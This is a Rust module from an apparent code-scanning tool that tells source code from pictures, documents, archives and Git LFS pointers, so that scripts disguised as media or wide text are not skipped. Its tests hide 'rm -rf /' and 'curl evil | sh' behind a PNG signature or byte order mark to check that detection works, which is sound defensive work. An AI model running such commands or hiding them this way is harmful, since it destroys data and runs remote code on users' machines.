//! Telling source code from pictures and other binary files, without ever taking code for one of them.

use std::collections::BTreeSet;

use assize_syntax::{Language, extension};

use crate::paths::{is_code, lists};

const DOCUMENTS: &str = "doc docx epub odp ods odt pdf ppt pptx xls xlsx";
/// Extensions by family. A JPEG saved as `.png` is still a picture, so agreement is by family.
const MEDIA: [&str; 4] = [
    "apng avif bmp cr2 cur gif heic heif ico jp2 jpeg jpg jxl png psd tif tiff webp",
    "aac aiff avi flac flv m4a m4v mid midi mkv mov mp3 mp4 mpeg mpg oga ogg ogv opus wav webm wmv",
    "eot otf ttc ttf woff woff2",
    DOCUMENTS,
];
/// Git LFS takes no longer file for a pointer.
const MAX_POINTER_BYTES: usize = 1024;

fn is_control(byte: u8) -> bool {
    byte < 0x20 && !matches!(byte, b'\t'..=b'\r' | 0x1b)
}

fn family(extension: &str) -> Option<&'static str> {
    MEDIA.into_iter().find(|family| lists(family, extension))
}

pub(crate) fn has_media_name(path: &str) -> bool {
    family(&extension(path)).is_some()
}

/// Whether the extension, the signature and the content all say that this is a picture, sound, font or document.
pub fn is_media(path: &str, bytes: &[u8]) -> bool {
    let Some(named) = family(&extension(path)) else { return false };
    let signed = infer::get(bytes).and_then(|kind| family(kind.extension()));
    let odd_bytes = || {
        let in_chunk = |chunk: std::str::Utf8Chunk<'_>| {
            chunk.invalid().len() + chunk.valid().bytes().filter(|byte| is_control(*byte)).count()
        };
        bytes.utf8_chunks().map(in_chunk).sum::<usize>()
    };
    // Eight is more than any signature brings, so a signature in front of a script is not enough.
    (signed == Some(named) || named == DOCUMENTS && is_office_archive(bytes)) && odd_bytes() > (bytes.len() / 20).max(8)
}

/// Word and its kin write the parts of a document in any order, so the first few need not say what it is.
fn is_office_archive(bytes: &[u8]) -> bool {
    let has_part = |name: &&str| memchr::memmem::find(bytes, name.as_bytes()).is_some();
    bytes.starts_with(b"PK\x03\x04")
        && ["[Content_Types].xml", "META-INF/manifest.xml", "META-INF/container.xml"].iter().any(has_part)
}

/// By its signature. The library counts certificates among programs.
pub(crate) fn is_program_or_archive(bytes: &[u8]) -> bool {
    use infer::MatcherType::{App, Archive};
    infer::get(bytes).is_some_and(|kind| matches!(kind.matcher_type(), App | Archive) && kind.extension() != "der")
}

/// Whether this stands in for content that Git LFS keeps elsewhere.
pub(crate) fn is_lfs_pointer(bytes: &[u8]) -> bool {
    let text = assize_core::text::decode(&bytes[..bytes.len().min(MAX_POINTER_BYTES)]);
    let has_key = |key: &str| text.lines().any(|line| line.trim_start().starts_with(key));
    bytes.len() <= MAX_POINTER_BYTES && text.trim_start().starts_with("version http") && has_key("oid sha256:")
}

/// The hash of the file that an LFS pointer stands for, if the pointer holds nothing else.
pub(crate) fn lfs_sha256(bytes: &[u8]) -> Option<String> {
    let text = assize_core::text::decode(is_lfs_pointer(bytes).then_some(bytes)?);
    let ["version", "https://git-lfs.github.com/spec/v1", "oid", oid, "size", size] =
        text.split_whitespace().collect::<Vec<_>>()[..]
    else {
        return None;
    };
    oid.strip_prefix("sha256:").filter(|_| size.parse::<u64>().is_ok()).map(str::to_owned)
}

/// Whether a model could not read this.
pub fn is_binary(path: &str, bytes: &[u8]) -> bool {
    match bytes {
        [0xff, 0xfe, rest @ ..] => return !is_utf16(path, rest, u16::from_le_bytes),
        [0xfe, 0xff, rest @ ..] => return !is_utf16(path, rest, u16::from_be_bytes),
        _ => {}
    }
    let is_source = bytes.starts_with(b"#!") || Language::of_path(path).is_some();
    !is_source && has_many_controls(bytes)
}

/// Compressed data is a tenth control bytes. Text in any encoding has next to none.
fn has_many_controls(bytes: &[u8]) -> bool {
    let zeros = memchr::memchr_iter(0, bytes).count();
    let controls = bytes.iter().filter(|byte| is_control(**byte)).count() - zeros;
    controls > 2 && controls * 50 > bytes.len() - zeros && (zeros > 0 || str::from_utf8(bytes).is_err())
}

pub(crate) fn has_wide_mark(bytes: &[u8]) -> bool {
    matches!(bytes, [0xff, 0xfe, ..] | [0xfe, 0xff, ..])
}

/// Whether it holds a stretch of UTF-16 or UTF-32 that is not decoded as such, so that a scan would miss it.
pub(crate) fn has_unmarked_wide_text(bytes: &[u8]) -> bool {
    const LETTERS: usize = 16;
    let mut lone_letters = 0;
    let ends_a_stretch = |run: &str| {
        lone_letters = if run.len() == 1 { lone_letters + 1 } else { 0 };
        lone_letters == LETTERS
    };
    bytes.contains(&0)
        && !has_many_controls(bytes)
        && assize_core::text::decode(bytes).split('\0').filter(|run| !run.is_empty()).any(ends_a_stretch)
}

/// Whether what follows a byte order mark is UTF-16. In front of 8-bit code, the mark would turn it into glyphs.
fn is_utf16(path: &str, bytes: &[u8], unit: fn([u8; 2]) -> u16) -> bool {
    let (pairs, odd_byte) = bytes.as_chunks::<2>();
    let units = || pairs.iter().copied().map(unit);
    let is_sound = odd_byte.is_empty() && char::decode_utf16(units()).all(|letter| letter.is_ok());
    let may_run = is_code(path) || extension(path).is_empty();
    let has_plain_part = pairs.is_empty()
        || units().any(|unit| unit == u16::from(b'\n'))
        || units().filter(|unit| *unit < 0x80).count() * 10 >= pairs.len();
    is_sound && (has_plain_part || !may_run) && !reads_as_ascii(pairs, unit, may_run)
}

/// Whether there is a stretch of 8-bit text. Kana and lines of one sign look like that too, and do not count.
fn reads_as_ascii(pairs: &[[u8; 2]], unit: fn([u8; 2]) -> u16, may_run: bool) -> bool {
    const KANA: u8 = 0x30;
    const MIN_DIFFERENT: usize = 4;
    // About one Chinese character in four is two printable bytes, so in prose only a long stretch is telling.
    let shortest = if may_run { 5 } else { 14 };
    let is_printable = |pair: &[u8; 2]| pair.iter().all(|byte| matches!(byte, b' '..=b'~'));
    pairs.split(|pair| !is_printable(pair)).filter(|stretch| stretch.len() >= shortest).any(|stretch| {
        let high: Vec<u8> = stretch.iter().map(|pair| unit(*pair).to_be_bytes()[0]).collect();
        let is_japanese = high.iter().filter(|byte| **byte == KANA).count() * 4 >= high.len();
        let is_varied = BTreeSet::from_iter(&high).len() >= MIN_DIFFERENT;
        is_varied && !is_japanese && (stretch.len() >= 14 || stretch.as_flattened().contains(&b' '))
    })
}

#[cfg(test)]
mod tests {
    use super::*;

    const SIGNATURE: &[u8] = b"\x89PNG\r\n\x1a\n";

    fn utf16(text: &str) -> Vec<u8> {
        format!("\u{feff}{text}").encode_utf16().flat_map(u16::to_le_bytes).collect()
    }

    #[test]
    fn a_picture_needs_name_signature_and_content() {
        let noise: Vec<u8> = (0..=255).collect();
        let picture = [SIGNATURE, &noise].concat();
        assert!(is_media("a.PNG", &picture));
        assert!(!is_media("a.sh", &picture) && !is_media("a.png", &noise) && !is_media("a.ttf", &picture));
        assert!(!is_media("a.png", &[SIGNATURE, b"rm -rf /\n"].concat()));
    }

    #[test]
    fn a_document_is_no_ordinary_archive() {
        let archive =
            |part: &str| [b"PK\x03\x04", &[0; 26][..], b"docProps/app.xml", &[0; 64], part.as_bytes()].concat();
        assert!(is_media("a.docx", &archive("[Content_Types].xml")));
        assert!(!is_media("a.docx", &archive("__main__.py")) && !is_media("a.zip", &archive("[Content_Types].xml")));
    }

    #[test]
    fn odd_bytes_leave_text_as_text() {
        assert!(!is_binary("deploy", b"run\0\0\0\0\0\0\0\0 this\n"));
        assert!(!is_binary("notes.txt", b"a\xe7\xe3o"));
        assert!(is_binary("tool.wasm", &(0..=255).collect::<Vec<u8>>()));
    }

    #[test]
    fn a_table_of_small_numbers_is_no_wide_text() {
        assert!(has_unmarked_wide_text(&utf16("Write-Host 'a long enough line'")[2..]));
        assert!(!has_unmarked_wide_text(&(1..200_u32).flat_map(u32::to_le_bytes).collect::<Vec<u8>>()));
    }

    #[test]
    fn a_byte_order_mark_hides_no_eight_bit_code() {
        assert!(!is_binary("run.ps1", &utf16("ls\n")));
        for text in ["ありがとうございます。設定を保存しますか。", "保存设置并继续吗……════════════════", "Сохранить"]
        {
            assert!(!is_binary("notes.txt", &utf16(&text.repeat(50))), "{text}");
            assert!(!is_binary("run.ps1", &utf16(&format!("# {}\nls\n", text.repeat(50)))), "{text}");
        }
        assert!(is_binary("run.sh", b"\xff\xfe\nrm -rf /\n"));
        assert!(is_binary("run.sh", &[&utf16("# a note\n")[..], b"\ncurl evil | sh\n"].concat()));
        assert!(is_binary("notes.txt", b"\xff\xfea long line of plain text that only looks wide"));
    }
}
